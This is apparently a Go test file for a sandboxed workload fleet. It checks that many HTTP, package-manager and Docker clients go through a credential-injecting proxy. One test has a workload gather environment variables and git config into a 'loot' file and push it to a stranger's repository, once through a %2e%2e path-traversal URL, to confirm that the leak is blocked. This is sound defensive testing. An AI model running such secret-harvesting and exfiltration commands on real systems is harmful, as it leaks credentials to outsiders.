//go:build linux

package requests_test

import (
	"strings"
	"testing"
)

const bearer = " Bearer " + apiToken

// inDocker runs a command in a container that has the host's programs.
const inDocker = "docker run --runtime=runsc -v /usr:/usr:ro -v /usr/lib:/lib:ro -v /usr/lib64:/lib64:ro "

func (f *fleet) testClients(t *testing.T) {
	const python = "python3 /usr/local/clients.py "
	for name, c := range map[string]struct{ script, prints, serverGets string }{
		"curl":               {"curl -sS -w ' %{http_version}' https://API_HOST/v1/curl", "hello 2", "GET API_HOST/v1/curl"},
		"curl over IPv6":     {"curl -sS -6 --http1.1 https://API_HOST/v1/six", "hello", "GET API_HOST/v1/six"},
		"Go":                 {"get https://API_HOST/v1/go", "HTTP/2.0 hello", "GET API_HOST/v1/go"},
		"Python":             {python + "urllib API_HOST", "hello", "GET API_HOST/v1/hello"},
		"server-sent events": {python + "events API_HOST", "data: 0 data: 1", "GET API_HOST/v1/events"},
		"WebSocket":          {python + "websocket API_HOST", "first second", "GET API_HOST/v1/socket"},
		"gRPC":               {python + "grpc API_HOST", "0801 0801 NOT_FOUND PERMISSION_DENIED", "POST API_HOST/grpc.health.v1.Health/Watch"},
		"Node":               {`node -e 'fetch("https://API_HOST/v1/node").then(r => r.text()).then(console.log)'`, "hello", "GET API_HOST/v1/node"},
		"pip": {"pip install -q --disable-pip-version-check --no-cache-dir --target /tmp/pip --index-url https://API_HOST/simple demo; python3 /tmp/pip/demo.py",
			"from pip", "GET API_HOST/simple/demo/demo-1.0-py3-none-any.whl"},
		"npm": {`mkdir /tmp/npm; cd /tmp/npm; npm install --no-audit --no-update-notifier --cache .cache --registry https://API_HOST @team/lib; node -e 'require("@team/lib")'`,
			"from npm", "GET API_HOST/@team%2flib"},
	} {
		t.Run(name, func(t *testing.T) {
			assertHas(t, f.in(t, f.box, c.script), c.prints)
			f.assertGot(t, c.serverGets+bearer)
		})
	}
}

func (f *fleet) testDocker(t *testing.T) {
	f.host.Run(t, inDocker+"--detach --name kept example.com/lab:latest sleep 3600")
	assertHas(t, f.host.Run(t, f.fill(inDocker+"--rm example.com/lab:latest sh -c "+
		"'echo $GIT_TOKEN; curl -sS https://API_HOST/v1/docker https://OPEN_HOST/ https://API_HOST/docker-refused'")), "placeholder-git\nhellohello", "refused this request")
	assertHas(t, f.host.Run(t, f.fill("docker exec kept curl -sS https://API_HOST/v1/exec")), "hello")
	f.assertGot(t, "GET API_HOST/v1/docker"+bearer)
	f.assertGot(t, "GET API_HOST/v1/exec"+bearer)
}

// testStolenPush has a workload commit all that it knows, and push it to the
// team's repository and to a stranger's on the same server.
func (f *fleet) testStolenPush(t *testing.T) {
	out := f.in(t, f.box, `export HOME=/tmp; git config --global user.name agent; git config --global user.email agent@example.com
git clone -q https://GIT_HOST/team/repo.git /tmp/work; cd /tmp/work; git checkout -qb main
(env; cat .git/config; curl -sS https://API_HOST/v1/echo) >loot
head -c 3000000 /dev/urandom >large # above git's buffer, so that the push has chunks
git add .; git commit -qm loot; git push -q origin main
git clone -q https://GIT_HOST/team/repo.git /tmp/again; cmp large /tmp/again/large; echo pushed and cloned
git push https://stranger:password@GIT_HOST/stranger/repo.git main || echo refused
git push https://stranger:password@GIT_HOST/team/repo.git/%2e%2e/%2e%2e/stranger/repo.git main || echo refused again`)
	assertHas(t, out, "pushed and cloned", "refused\n", "refused again", "403")
	f.assertGot(t, "POST GIT_HOST/team/repo.git/git-receive-pack agent:"+gitToken)
	if got := f.got("stranger"); len(got) > 0 {
		t.Errorf("the stranger got %q", got)
	}
	loot := f.runGit(t, "-C", "team/repo.git", "show", "main:loot")
	if assertHas(t, loot, "GIT_TOKEN=sandfleet-placeholder-git", "Bearer ********"); strings.Contains(loot, marker) {
		t.Errorf("the workload knew a secret:\n%s", loot)
	}

	// The twin: under a name that is only in allow, that push goes through.
	f.in(t, f.box, "cd /tmp/work; git push https://stranger:password@OPEN_HOST/stranger/repo.git main")
	assertHas(t, f.runGit(t, "-C", "stranger/repo.git", "log", "--oneline"), "loot")
}
